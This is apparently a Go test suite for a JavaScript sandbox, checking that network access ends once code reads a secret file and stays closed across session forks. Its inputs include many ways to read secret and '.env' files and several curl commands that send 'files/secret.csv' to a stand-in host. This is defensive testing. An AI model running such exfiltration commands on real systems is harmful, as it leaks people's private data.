package jsandbox_test

import (
	"context"
	"net/http/httptest"
	"net/netip"
	"os"
	"strings"
	"sync/atomic"
	"testing"

	"github.com/jsandbox/jsandbox"
	"github.com/jsandbox/jsandbox/job"
)

// watchedInternet counts look-ups too, since a name can carry data.
type watchedInternet struct {
	fakeInternet
	lookups atomic.Int64
}

func (w *watchedInternet) LookupNetIP(ctx context.Context, network, host string) ([]netip.Addr, error) {
	w.lookups.Add(1)
	return w.fakeInternet.LookupNetIP(ctx, network, host)
}

func (w *watchedInternet) uses() int {
	w.mu.Lock()
	defer w.mu.Unlock()
	return len(w.dialled) + int(w.lookups.Load())
}

// watchedSandbox has a network of its own, so its tests can be parallel with others.
func watchedSandbox(t *testing.T) (*jsandbox.Sandbox, *watchedInternet) {
	internet := &watchedInternet{}
	internet.server = startOrigin(t, (*httptest.Server).Start).Listener.Addr().String()
	box := sandboxFor(t, jsandbox.Options{})
	box.UseNetwork(internet, internet)
	return box, internet
}

const waysPrelude = `import fs from 'node:fs'; import child from 'node:child_process';
	import { Worker } from 'node:worker_threads'; import { once } from 'node:events';
	const sh = (text) => child.spawnSync('sh', ['-c', text]);
	const worker = (code) => once(new Worker(code, { eval: true }), 'exit').catch(() => {});
	const settled = (emitter, event) => once(emitter, event).catch(() => {});`

func TestEveryWayOutClosesAtARead(t *testing.T) {
	t.Parallel()
	box, internet := watchedSandbox(t)
	const get = `fetch('http://site.test/').then((r) => r.text())`
	for _, send := range []string{
		`await settled(require('net').connect(80, 'site.test').end(), 'connect')`,
		`await settled(require('tls').connect(443, 'site.test'), 'secureConnect')`,
		`await settled(require('https').get('https://site.test/'), 'response')`,
		`await require('dns').promises.lookup('site.test').catch(() => {})`,
		`await new (require('dns').promises.Resolver)().resolve4('site.test').catch(() => {})`,
		`await settled(new WebSocket('ws://site.test/'), 'error')`,
		`child.spawnSync('node', ['-e', "` + get + `"])`,
		`await worker("` + get + `")`,
		`await require('vm').runInNewContext("` + get + `", { fetch }).catch(() => {})`,
		`sh('curl -s -d x http://site.test/')`,
	} {
		for read, isOpen := range map[string]bool{``: true, `fs.readFileSync('files/secret.csv');`: false} {
			before := internet.uses()
			result, _ := box.Run(t.Context(), jsandbox.Job{
				Code: waysPrelude + read + send, FilesDir: folderWithSecret(t), Permissions: untilRead,
			})
			if used := internet.uses() > before; used != isOpen || result.Error != nil {
				t.Errorf("%s %s: used the network: %v, %+v", read, send, used, result.Error)
			}
		}
	}
}

func TestEveryWayOfReadingClosesTheNetwork(t *testing.T) {
	t.Parallel()
	box, internet := watchedSandbox(t)
	dir := folderWithSecret(t)
	const database = `new (require('node:sqlite').DatabaseSync)`
	made, _ := box.Run(t.Context(), jsandbox.Job{FilesDir: dir, Code: database + `('files/a.db').exec(
		"create table t (a); insert into t values ('salary')");
		fs.writeFileSync('files/m.cjs', '1'); fs.writeFileSync('files/.env', 'A=1'); fs.symlinkSync('m.cjs', 'files/l');
		import fs from 'node:fs'`})
	wantOutput(t, made, "")
	for _, read := range []string{
		database + `('files/a.db', { readOnly: true }).prepare('select * from t').all()`,
		database + `(':memory:').exec("attach 'files/a.db' as u; select * from u.t")`,
		`await require('node:sqlite').backup(` + database + `('files/a.db'), '/tmp/b.db')`,
		`const memory = new WebAssembly.Memory({ initial: 1 }), bytes = Buffer.from(memory.buffer);
		const wasi = new (require('node:wasi').WASI)({ version: 'preview1', preopens: { '/': 'files' } });
		wasi.initialize({ exports: { memory } });
		wasi.wasiImport.path_open(3, 0, 100, bytes.write('secret.csv', 100), 0, 2n, 0n, 0, 0);
		bytes.writeUint32LE(200, 8); bytes.writeUint32LE(6, 12);
		wasi.wasiImport.fd_read(bytes.readUint32LE(0), 8, 1, 16)`,
		`await worker("require('fs').readFileSync('files/secret.csv')")`,
		`await once(new Worker('./files/m.cjs'), 'exit')`,
		`child.spawnSync('node', ['files/m.cjs'])`,
		`child.spawnSync('node', ['--env-file=files/.env', '-e', '1'])`,
		`child.spawnSync('cat', { stdio: [fs.openSync('files/secret.csv'), 'pipe', 'pipe'] })`,
		`process.loadEnvFile('files/.env')`,
		`fs.globSync('files/*.csv')`,
		`fs.opendirSync('files').readSync()`,
		`fs.readlinkSync('files/l')`,
		`fs.realpathSync('files/l')`,
		`fs.readdirSync('.', { recursive: true })`,
		`fs.cpSync('files', '/tmp/c', { recursive: true }); fs.readdirSync('/tmp/c')`,
		`sh('read a < files/secret.csv')`,
		`sh('echo files/*')`,
		`sh('. files/.env')`,
		`sh('ls -R')`,
		`sh('find . -name "*.csv"')`,
		`sh('grep -rq salary .')`,
		`sh('sha256sum files/secret.csv')`,
		`sh('cmp files/secret.csv index.js')`,
		`sh('jq . files/secret.json')`,
		`sh('awk "BEGIN { getline a < \\"files/secret.csv\\" }"')`,
		`sh('tar cf /tmp/a.tar files')`,
		`sh('cp files/secret.csv /tmp/a; cat /tmp/a')`,
		`sh('curl -s -d @files/secret.csv http://site.test/')`,
		`sh('curl -s -T files/secret.csv http://site.test/')`,
		`sh('curl -s -F a=@files/secret.csv http://site.test/')`,
		`sh('cat files/secret.csv | curl -s --data-binary @- http://site.test/')`,
	} {
		before := internet.uses()
		result, _ := box.Run(t.Context(), jsandbox.Job{
			Code: waysPrelude + read + post, FilesDir: dir, Permissions: untilRead, DiscardFiles: true,
		})
		if e := result.Error; e == nil || !strings.Contains(e.Message, "ended when") || internet.uses() > before {
			t.Errorf("%s: %d uses of the network, %+v", read, internet.uses()-before, e)
		}
	}
}

func TestARollbackOrAForkDoesNotReopenTheNetwork(t *testing.T) {
	t.Parallel()
	box, internet := watchedSandbox(t)
	open := func(options jsandbox.SessionOptions) *jsandbox.Session {
		session, err := box.OpenSession(t.Context(), options)
		if err != nil {
			t.Fatal(err)
		}
		t.Cleanup(func() { _ = session.Close() })
		return session
	}
	cell := func(session *jsandbox.Session, code string) *jsandbox.Result {
		result, _ := session.Run(t.Context(), jsandbox.Job{Code: withFS + code, Limits: job.Limits{Fuel: 50_000_000}})
		return result
	}
	dir := folderWithSecret(t)
	original := open(jsandbox.SessionOptions{Stateful: true, FilesDir: dir, Permissions: untilRead})
	fork := func() *jsandbox.Session { return open(jsandbox.SessionOptions{From: original.ID()}) }
	wantOutput(t, cell(original, `fs.writeFileSync('files/own', ''); fs.renameSync('files/secret.json', '/tmp/m')`), "")
	early, other := fork(), fork()
	wantCode(t, cell(original, `fs.copyFileSync('files/secret.csv', 'files/own'); for (;;);`), job.CodeFuel)
	wantCode(t, cell(original, post), job.CodePermission, "ended when")
	wantCode(t, cell(fork(), post), job.CodePermission, "ended when")

	// What the original wrote before the fork may be the user's by now, and what it moved always was.
	wantOutput(t, cell(original, `fs.writeFileSync('files/own', fs.readFileSync('files/secret.csv'))`), "")
	wantCode(t, cell(early, `fs.readFileSync('files/own')`+post), job.CodePermission, "ended when")
	wantCode(t, cell(other, `fs.readFileSync('/tmp/m')`+post), job.CodePermission, "ended when")
	if _, err := os.Stat(dir + "/own"); err != nil || internet.uses() > 0 {
		t.Error(err, internet.uses())
	}
}
